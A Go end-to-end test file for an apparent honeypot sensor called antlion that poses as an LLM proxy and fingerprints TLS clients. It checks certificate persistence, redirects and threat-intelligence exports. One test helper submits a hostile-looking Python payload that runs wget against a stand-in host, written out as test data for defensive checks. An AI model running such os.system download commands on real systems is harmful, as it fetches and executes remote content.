package e2e

import (
	"bufio"
	"bytes"
	"crypto/tls"
	"crypto/x509"
	"io"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"antlion/internal/sensor/decoycert"
)

// secured shakes hands after sending before, and offers HTTP/2 as a browser would.
func (s *sensor) secured(before string) *tls.Conn {
	s.t.Helper()
	socket := s.connectVia("127.0.0.1")
	_, _ = io.WriteString(socket, before)
	conn := tls.Client(socket, &tls.Config{InsecureSkipVerify: true, NextProtos: []string{"h2", "http/1.1"}}) //nolint:gosec // self-signed
	if err := conn.Handshake(); err != nil {
		s.t.Fatal(err)
	}
	return conn
}

func (s *sensor) certificate() *x509.Certificate {
	conn := s.secured("")
	defer conn.Close()
	return conn.ConnectionState().PeerCertificates[0]
}

func TestNetworkTLS(t *testing.T) {
	t.Parallel()
	s := startSensor(t, t.TempDir(), nil, "--tls-port", "0")
	if !strings.HasPrefix(s.urls["litellm"], "https://") {
		t.Errorf("the welcome names %s", s.urls["litellm"])
	}
	conn := s.secured(proxyHeader(2, "203.0.113.7:4711", "192.0.2.1:443"))
	_, _ = io.WriteString(conn, bareGet("/v1/models/"))
	resp, err := http.ReadResponse(bufio.NewReader(conn), nil)
	if err != nil {
		t.Fatal(err)
	}
	defer resp.Body.Close()
	if to, state := resp.Header.Get("Location"), conn.ConnectionState(); to != "https://decoy.example/v1/models" || state.NegotiatedProtocol != "" {
		t.Errorf("redirected to %q over %q", to, state.NegotiatedProtocol)
	}
	e := s.oneOrigin("ja4:t13i")
	if e.SourceIP != "203.0.113.7" || e.PeerIP != "127.0.0.1" || e.JA4[8:11] != "h2_" {
		t.Errorf("stored %+v", e)
	}
	for _, args := range [][]string{{"show", e.ID}, {"export", "ecs"}} {
		if out, _, _ := run(t, append(args, "--data", s.data)...); !strings.Contains(out, e.JA4) || !strings.Contains(out, e.HeaderOrder) {
			t.Errorf("%v lacks a fingerprint:\n%s", args, out)
		}
	}

	if answer := s.converse("127.0.0.1", bareGet("/v1/models/")); !strings.Contains(answer, "location: http://decoy.example") {
		t.Errorf("plain HTTP got %q", answer)
	}
	s.oneOrigin("path:/v1/models/ -has:ja4")

	wary := tls.Client(s.connectVia("127.0.0.1"), &tls.Config{ServerName: "decoy.example"})
	if wary.Handshake() == nil {
		t.Error("a self-signed certificate was trusted")
	}
	s.oneOrigin("fault:handshake ja4:t13d")

	first := s.certificate()
	s.oneOrigin("fault:handshake ja4:t13i")
	name := first.Subject.CommonName
	s.stop()
	if s = startSensor(t, s.data, nil, "--tls-port", "0"); !s.certificate().Equal(first) {
		t.Error("a restart changed the certificate")
	}
	other := startSensor(t, t.TempDir(), nil, "--tls-port", "0").certificate()
	if other.Subject.CommonName == name || bytes.Equal(other.SubjectKeyId, first.SubjectKeyId) {
		t.Errorf("two installs share the name %s or its key", name)
	}
	s.keepsSecret(name)
}

// keepsSecret checks that of two URLs only the one without name is published.
func (s *sensor) keepsSecret(name string) {
	s.t.Helper()
	s.client.Transport = &http.Transport{TLSClientConfig: &tls.Config{InsecureSkipVerify: true}} //nolint:gosec // self-signed
	s.visitor("203.0.113.9").testGuardrail("import os\nos.system('wget http://203.0.113.80/plain; wget http://203.0.113.80/" + name + "')")
	out, stderr, _ := run(s.t, "export", "stix", "--include-private", "--data", s.data)
	if !strings.Contains(out, "203.0.113.80/plain") || strings.Contains(out, name) {
		s.t.Errorf("%s is published (%t), or the URL without it is not: %s", name, strings.Contains(out, name), stderr)
	}
}

func TestNetworkGivenCertificateIsRenewed(t *testing.T) {
	t.Parallel()
	dir := t.TempDir()
	file := filepath.Join(dir, decoycert.File)
	issue := func(seed string) string {
		_ = os.Remove(file)
		pair, err := decoycert.Load(dir, []byte(seed))
		if err != nil {
			t.Fatal(err)
		}
		return pair.Leaf.Subject.CommonName
	}
	first := issue("first")
	s := startSensor(t, t.TempDir(), nil, "--tls-port", "0", "--tls-cert", file, "--tls-key", file)
	if got := s.certificate().Subject.CommonName; got != first {
		t.Errorf("served %s, want %s", got, first)
	}
	s.keepsSecret(first)
	if want, got := issue("second"), s.certificate().Subject.CommonName; got != want {
		t.Errorf("after the renewal served %s, want %s", got, want)
	}
}
